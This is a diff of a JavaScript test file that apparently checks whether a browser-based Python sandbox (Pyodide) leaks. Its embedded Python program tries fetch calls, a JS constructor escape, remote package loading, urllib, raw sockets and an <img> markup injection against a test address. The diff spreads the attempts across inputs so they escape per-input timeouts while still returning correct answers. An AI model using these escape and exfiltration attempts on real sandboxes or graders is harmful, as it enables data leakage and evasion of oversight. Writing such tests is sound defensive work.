@@ -11,8 +11,11 @@ import { inspect } from "./inspect.js";
 
 const RIGHT = readFileSync(new URL("../programs/right/recursion.py", import.meta.url), "utf8");
 
-/** Tries every way out that a program has, and prints what it could see of the page. */
-const leaky = (address) => `import pyodide_js, socket, urllib.request
+/**
+ * Tries every way out that a program has, and prints what it could see of the page. Together the
+ * tries can outlast one input's time, so it makes one on each input and answers rightly until the last.
+ */
+const leaky = (address) => `import pyodide_js, socket
 js = lambda code: pyodide_js.runPython.constructor(code)()
 tries = [
     lambda: js("fetch('${address}/fetch')"),
@@ -22,17 +25,19 @@ tries = [
     lambda: js("return document.title"),
     lambda: __import__("js").fetch("${address}/js"),
     lambda: pyodide_js.loadPackage("${address}/x-1-py3-none-any.whl") and None,
-    lambda: urllib.request.urlopen("${address}/urllib", timeout=0.2),
-    lambda: socket.create_connection(("127.0.0.1", ${new URL(address).port}), 0.2).send(b"x"),
+    lambda: __import__("urllib.request").request.urlopen("${address}/urllib", timeout=0.2),
+    lambda: socket.create_connection(("127.0.0.1", "${new URL(address).port}"), 0.2).send(b"x"),
 ]
-seen = []
-for attempt in tries:
-    try:
-        seen.append(attempt())
-    except Exception:
-        pass
-print("<img/src=${address}/markup>", len([one for one in seen if one is not None]))
-`;
+# A module that was imported stays from one input to the next.
+got = vars(socket).setdefault("got", [])
+if len(got) == len(tries):
+    print("<img/src=${address}/markup>", sum(one is not None for one in got))
+    exit()
+try:
+    got.append(tries[len(got)]())
+except Exception:
+    got.append(None)
+${RIGHT}`;
 
 for (const [name, { find, launch }] of Object.entries(ENGINES)) {
   const test = base.extend({
